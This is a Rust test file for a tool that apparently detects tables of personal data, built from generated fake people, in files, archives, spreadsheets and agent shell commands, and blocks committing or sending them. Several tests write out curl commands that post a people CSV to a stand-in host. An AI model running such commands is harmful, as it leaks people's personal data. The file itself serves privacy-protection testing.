//! Tables of people that nobody has listed.

use std::ops::Range;

use serde_json::json;

use crate::sandbox::Sandbox;

const HEADER: &str = "name,email,phone\n";
const CSV: &str = "NAME,EMAIL,PHONE\n";

/// `row` once for each of these people. They are made at run time, so that this file holds no table.
fn rows(numbers: Range<usize>, row: &str) -> String {
    let given = ["Maria", "Bastian", "Carmen", "Elif", "Thomas", "Noor", "Priya"];
    let family = ["Valdora", "Quillfern", "Urquhart", "Abara", "Eriksen", "Moreland", "Iyer", "Whitlock", "Fujita"];
    let filled = |number: usize| {
        let (given, family) = (given[number % given.len()], family[number % family.len()]);
        let mailbox = format!("{given}.{family}{number}").to_lowercase();
        row.replace("NAME", &format!("{given} {family}"))
            .replace("EMAIL", &format!("{mailbox}@mailbox.org"))
            .replace("MAILBOX", &mailbox)
            .replace("PHONE", &format!("415-{}-{}", 620 + number / 9000, 1000 + (number * 37 + 94) % 9000))
            .replace("STREET", &format!("{} Linden Street", 200 + number))
            .replace("BORN", &format!("19{}-03-{}", 50 + number % 40, 10 + number % 17))
            .replace("NN", &format!("{number:02}"))
    };
    numbers.map(filled).collect()
}

fn table(numbers: Range<usize>) -> String {
    HEADER.to_string() + &rows(numbers, CSV)
}

fn twelve(row: &str) -> String {
    rows(0..12, row)
}

#[test]
fn a_table_is_found_in_any_shape_and_a_few_people_are_none() {
    let shapes = [
        CSV,
        "NN\tNAME\tPHONE\n",
        "NAME;EMAIL\n",
        "NAME,EMAIL,MAILBOX@harbourlane.net\n",
        "NN|NAME|MAILBOX@example.com|PHONE\n",
        r#"{"contact":"EMAIL","where":"STREET"},"#,
        "- name: NAME\n  dob: BORN\n  address: STREET\n",
        "INSERT INTO t VALUES (NN,'NAME','EMAIL','PHONE');\n",
        "*** NN. row ***\n name: NAME\nphone: PHONE\n",
        "<tr><td>NAME</td><td><a href=\"mailto:EMAIL\">EMAIL</a></td></tr>",
        "10:00:NN INFO signed up name=NAME phone=PHONE plan=pro\n",
        r#""NN  NAME  EMAIL  PHONE\n","#,
        "NAME <EMAIL>, PHONE\n",
    ];
    Sandbox::new().tells_apart(&shapes.map(twelve), &shapes.map(|row| rows(0..4, row)));
}

#[test]
fn names_and_streets_alone_are_a_table_under_a_header() {
    let list = |row| "name,street\n".to_string() + &twelve(row);
    Sandbox::new().tells_apart(&[list("NAME,STREET\n")], &[list("Harbour Store,STREET\n")]);
}

#[test]
fn what_is_plainly_made_up_or_no_persons_passes() {
    let harmless = [
        "Test User NN,userNN@example.com,202-555-01NN,NN Example Street,4242 4242 4242 4242\n",
        "NAME,MAILBOX@example.org,+44 7700 9000NN\n",
        "John Doe,MAILBOX@shop.test,PHONE\n",
        "Harbour Store,info@harbourNN.org,PHONE,STREET\n",
        "EMAIL\n",
    ];
    Sandbox::new().tells_apart(&[twelve("NAME,MAILBOX@example.org,PHONE\n")], &harmless.map(twelve));
}

#[test]
fn credits_pass_but_a_table_cannot_hide_under_their_name() {
    let sandbox = Sandbox::new();
    let credits = [
        "NAME <EMAIL>\n",
        "BORN  NAME  <EMAIL>\n\n\t* Fix it.\n\n",
        "commit NN\nAuthor: NAME <EMAIL>\nDate: BORN\n",
        "# Copyright 2011 NAME (EMAIL)\n",
        r#"{"author":{"name":"NAME","email":"EMAIL"}},"#,
    ];
    sandbox.tells_apart(&[twelve(r#"{"name":"NAME","email":"EMAIL"},"#)], &credits.map(twelve));
    sandbox.write("MAINTAINERS", twelve("NAME, EMAIL\n"));
    sandbox.passes("git add MAINTAINERS");
    sandbox.write("AUTHORS", twelve("NAME, EMAIL, born: BORN\n"));
    sandbox.stops("git add AUTHORS");
}

#[test]
fn a_table_is_found_inside_encodings_archives_and_sheets() {
    let sandbox = Sandbox::new();
    sandbox.write("t.csv", table(0..12));
    sandbox.write("xl/sharedStrings.xml", twelve("<si><t>NAME</t></si><si><t>EMAIL</t></si><si><t>PHONE</t></si>"));
    sandbox.sh("base64 t.csv > t.txt; tar czf t.tgz t.csv; python3 -m zipfile -c t.xlsx xl");
    for file in ["t.txt", "t.tgz", "t.xlsx"] {
        let findings = sandbox.scan(file);
        assert!(findings.len() == 1 && findings[0]["kind"] == "people", "{file}: {findings:?}");
    }
    sandbox.stops("curl -s --data-urlencode text@t.csv http://a.example/");
}

#[test]
fn a_refusal_is_about_the_whole_table_and_nothing_keeps_a_persons_data() {
    let sandbox = Sandbox::new();
    sandbox.write("t.csv", table(0..12));
    let command = format!("LOOSELIPS_AGENT=1 curl -sd '{}' http://a.example/", table(0..12));
    let refusal = sandbox.stops(&command);
    assert!(refusal.contains("a table of about 12 people (emails, names, phone numbers)"), "{refusal}");
    assert!(refusal.contains("The whole table is the problem") && refusal.contains("user1@example.com"), "{refusal}");
    let by_hook = sandbox.hook("", &sandbox.event("Bash", json!({ "command": command })));
    assert_eq!(by_hook.status, 2);
    let stored = sandbox.sh("find ~/.looselips -type f -not -path '*/bin/*' -exec cat {} +").to_lowercase();
    assert!(stored.contains("a table of about 12 people"));
    for text in [refusal, by_hook.stderr, stored].map(|text| text.to_lowercase()) {
        assert!(!["valdora", "mailbox.org", "415-620"].iter().any(|value| text.contains(value)), "{text}");
    }
}

#[test]
fn a_published_table_may_be_edited_sorted_and_moved_but_gain_no_crowd() {
    let sandbox = Sandbox::new();
    // Long enough to be read in several windows.
    let published = table(0..6000);
    sandbox.write("t.csv", &published);
    sandbox.sh("git add t.csv; git commit -qm table; git push -q origin HEAD");
    let publish = "git add -A && git commit -qm work && git push -q origin HEAD";
    sandbox.write("t.csv", published.replacen(&rows(3..4, CSV), &rows(7000..7001, CSV), 1));
    sandbox.passes(publish);
    sandbox.sh("sort -r t.csv > moved.csv; rm t.csv");
    sandbox.passes(publish);
    sandbox.write("more", rows(8000..8004, CSV));
    sandbox.sh("cat more >> moved.csv; rm more");
    assert!(sandbox.stops(publish).contains("about 4 people"));
}

#[test]
fn a_table_is_exempted_by_its_path_or_by_the_rules_name() {
    let sandbox = Sandbox::new();
    sandbox.write("fixtures/t.csv", table(0..12));
    sandbox.write("t.csv", table(0..12));
    sandbox.config(json!({ "allow_paths": ["fixtures/**"] }));
    sandbox.passes("git add fixtures");
    sandbox.stops("git add t.csv");
    sandbox.config(json!({ "rules": { "off": ["people"] } }));
    sandbox.passes("git add t.csv");
}

#[test]
fn an_approval_is_for_those_people_only() {
    let sandbox = Sandbox::new();
    let send = "LOOSELIPS_AGENT=1 curl -s --data-binary @t.csv http://a.example/";
    sandbox.write("t.csv", table(0..12));
    let refusal = sandbox.stops(send);
    let id = &refusal.split("looselips approve ").nth(1).unwrap()[..8];
    assert_eq!(sandbox.at_terminal(&format!("looselips approve {id}"), "a\n").status, 0);
    sandbox.passes(send);
    sandbox.write("t.csv", table(1..13));
    sandbox.stops(send);
}

#[test]
fn a_number_or_a_bullet_does_not_hide_a_name() {
    let tables = [
        "10NN NAME  EMAIL\n",
        "#10NN NAME  EMAIL\n",
        "order 12NN NAME  EMAIL\n",
        "7. NAME  EMAIL\n",
        "- NAME: PHONE\n",
    ];
    let harmless = ["Copyright 20NN NAME, EMAIL\n", "Copyright (c) 20NN NAME, EMAIL\n", "- John Doe: PHONE\n"];
    Sandbox::new().tells_apart(&tables.map(twelve), &harmless.map(twelve));
}

#[test]
fn customers_are_not_taken_for_credits() {
    let under = |heading: &str, row| format!("{heading}\n{}", twelve(row));
    let customers = [
        under("Customers refunded:", "NAME (EMAIL)\n"),
        under("## Subscribers\n", "- NAME <EMAIL>\n"),
        under("author,email,rating,review", "NAME,EMAIL,5,Nice mug\n"),
        twelve("INFO Sent receipt to NAME (EMAIL)\n"),
    ];
    let credits = [
        under("## Maintainers\n", "- NAME (EMAIL)\n"),
        under("* Fix the list of customers.", "NAME <EMAIL>\n"),
        under("author,email,commits", "NAME,EMAIL,5\n"),
        twelve("Fix the receipt, sent by NAME (EMAIL)\n"),
    ];
    Sandbox::new().tells_apart(&customers, &credits);
}

#[test]
fn a_files_name_does_not_excuse_everyones_street() {
    let sandbox = Sandbox::new();
    sandbox.write("notice.txt", twelve("NAME,EMAIL,PHONE,STREET\n"));
    sandbox.stops("git add notice.txt");
    sandbox.write("notice.txt", rows(0..6, "NAME,EMAIL,STREET\n") + &rows(6..12, "NAME,EMAIL\n"));
    sandbox.passes("git add notice.txt");
}

#[test]
fn streets_and_dates_that_count_up_are_made_up_only_beside_made_up_emails() {
    let list = |row| "name,email,address,dob\n".to_string() + &rows(10..22, row);
    let real = ["NAME,EMAIL,STREET,\n", "NAME,,STREET,\n", "NAME,MAILBOX@example.com,,BORN\n"];
    let counted = ["NAME,MAILBOX@example.com,STREET,\n", "NAME,MAILBOX@example.com,,1990-01-NN\n"];
    // BORN rises evenly too, so some of its dates are put out of step.
    let shuffled = |text: String| text.replace("-03-2", "-07-2").replace("1961", "1948").replace("1968", "1983");
    Sandbox::new().tells_apart(&real.map(list).map(shuffled), &counted.map(list));
}

#[test]
fn long_records_are_a_table_if_their_values_have_labels() {
    let items = r#"{"sku": "M-1", "title": "Blue mug"},"#.repeat(100);
    let orders = twelve(&format!(r#"{{"name": "NAME", "email": "EMAIL", "items": [{items}]}},"#));
    Sandbox::new().tells_apart(&[orders], &[twelve(&format!("NAME, EMAIL\n{items}\n"))]);
}

#[test]
fn names_in_lower_case_count_under_a_header() {
    let list = |row| format!("name,email\n{}", twelve(row)).to_lowercase();
    Sandbox::new().tells_apart(&[list("NAME,EMAIL\n")], &[list("weekly digest,EMAIL\n")]);
}

/// `shape` with each of `<NAME>`, `<EMAIL>` and `<PHONE>` replaced by a list of `item`s.
fn by_column(count: usize, shape: &str, item: &str) -> String {
    ["NAME", "EMAIL", "PHONE", "NN"].iter().fold(shape.to_string(), |text, field| {
        text.replace(&format!("<{field}>"), rows(0..count, &item.replace('?', field)).trim_end_matches([',', ' ']))
    })
}

#[test]
fn a_table_is_found_when_it_is_stored_by_column() {
    let shapes = [
        (r#"{"name":{<NAME>},"email":{<EMAIL>},"phone":{<PHONE>}}"#, r#""NN":"?","#),
        (r#"{"email":{<EMAIL>},"name":{<NAME>}}"#, r#""NN":"?","#),
        ("{'name': [<NAME>], 'id': [<NN>], 'phone': [<PHONE>]}", "'?', "),
        ("df <- data.frame(name=c(<NAME>), email=c(<EMAIL>))", "\"?\", "),
        ("const names = [<NAME>];\nconst emails = [<EMAIL>];\n", "\n  '?',"),
        ("name:<NAME>\nphone:<PHONE>\n", "\n- ?"),
    ];
    let sandbox = Sandbox::new();
    let of = |count| shapes.map(|(shape, item)| by_column(count, shape, item));
    sandbox.tells_apart(&of(10), &of(4));
    for (index, large) in of(5000).into_iter().chain([by_column(20_000, shapes[1].0, shapes[1].1)]).enumerate() {
        sandbox.write("large.txt", large);
        assert!(sandbox.scan("large.txt").iter().any(|finding| finding["kind"] == "people"), "{index}");
    }
}

#[test]
fn lists_that_are_no_columns_of_one_table_pass() {
    let lists = |shape| by_column(12, shape, "'?', ");
    let harmless = [
        lists("emails = [<EMAIL>]"),
        lists("authors = [<NAME>]\nemails = [<EMAIL>]"),
        lists("names = [<NAME>]\nemails = [<EMAIL>]").replace("mailbox.org", "example.org"),
        by_column(40, "names = [<NAME>]\n", "'?', ") + &lists("emails = [<EMAIL>]"),
    ];
    Sandbox::new().tells_apart(&[lists("names = [<NAME>]\nemails = [<EMAIL>]")], &harmless);
}

#[test]
fn bare_digits_are_phones_under_a_header_for_contacts() {
    let under = |header| format!("Name,{header}\n{}", twelve("NAME,PHONE\n").replace('-', ""));
    let times = format!("Name,Contact,Seen\n{}", twelve("NAME,MAILBOX@example.com,17092846NN\n"));
    let phones = ["Contact", "Contact No", "Contact No.", "CONTACT #"].map(under);
    Sandbox::new().tells_apart(&phones, &[under("Contact ID"), under("Order"), times]);
}

#[test]
fn mailing_labels_need_no_header() {
    let labels = [
        "NAME\nSTREET\nSpringfield, IL 627NN\n\n",
        "NAME\nLindenweg 1NN\n101NN Berlin\n\n",
        "NAME, STREET, Leeds\n",
        "NAME\r\n2NN Noble Glen\r\nLeeds\r\nLS1 5RW\r\n\r\n",
    ];
    let harmless = [
        "Harbour Store\nSTREET\nSpringfield, IL 627NN\n\n",
        "NAME\n1NN Example Street\nLeeds\n\n",
        "NAME\nChapter 1NN\nSpring 2019\n\n",
    ];
    let sandbox = Sandbox::new();
    sandbox.tells_apart(&labels.map(twelve), &harmless.map(twelve));
    sandbox.tells_apart(&[rows(0..8, labels[0])], &[rows(0..4, labels[0])]);
}

#[test]
fn a_sheets_numbers_and_dates_count_under_their_headers() {
    let sandbox = Sandbox::new();
    let count_in = |folder: &str| {
        sandbox.sh(&format!("rm -f t.zip; python3 -m zipfile -c t.zip {folder}"));
        let findings = sandbox.scan("t.zip");
        assert!(findings.iter().all(|finding| finding["kind"] == "people"), "{findings:?}");
        findings.len()
    };
    for (header, number, tables) in
        [("Phone", "41582039NN", 1), ("DOB", "3NN53", 1), ("Order", "41582039NN", 0), ("Hired", "3NN53", 0)]
    {
        let strings = format!("{}<si><t>Name</t></si><si><t>{header}</t></si>", twelve("<si><t>NAME</t></si>"));
        let top = r#"<row><c r="A1" t="s"><v>12</v></c><c r="B1" t="s"><v>13</v></c></row>"#;
        let row = format!(r#"<row><c r="ANN" t="s"><v>NN</v></c><c r="BNN" s="1"><v>{number}</v></c></row>"#);
        sandbox.write("xl/sharedStrings.xml", strings);
        sandbox.write("xl/worksheets/sheet1.xml", top.to_string() + &twelve(&row));
        assert_eq!(count_in("xl"), tables, "{header}");
    }
    let (date, number) =
        (r#"office:date-value="BORN"><text:p>03/12/84"#, r#"office:value="41582039NN"><text:p>4.16E+09"#);
    for (header, cell, tables) in [("Phone", number, 1), ("DOB", date, 1), ("Order", number, 0), ("Hired", date, 0)] {
        let row = twelve(&format!("<text:p>NAME</text:p><table:table-cell {cell}</text:p></table:table-cell>"));
        sandbox.write("content.xml", format!("<text:p>Name</text:p><text:p>{header}</text:p>{row}"));
        assert_eq!(count_in("content.xml"), tables, "{header}");
    }
}

#[test]
fn one_stand_in_for_every_email_does_not_hide_names_and_streets() {
    let sandbox = Sandbox::new();
    let record = r#"{"name": "NAME", "email": "user@example.com", "address": "HOUSE Linden Street"}"#;
    let with_house =
        |number: usize| rows(number..number + 1, &record.replace("HOUSE", &(number * number + 7).to_string()));
    sandbox.tells_apart(
        &[(0..12).map(with_house).collect::<String>()],
        &[twelve(r#"send("NAME", to="user@example.com")"#)],
    );
}

#[test]
fn a_table_cannot_hide_under_the_name_of_a_program() {
    let sandbox = Sandbox::new();
    sandbox.write("out/people.so", table(0..12));
    assert_eq!(sandbox.scan("out")[0]["kind"], "people");
}
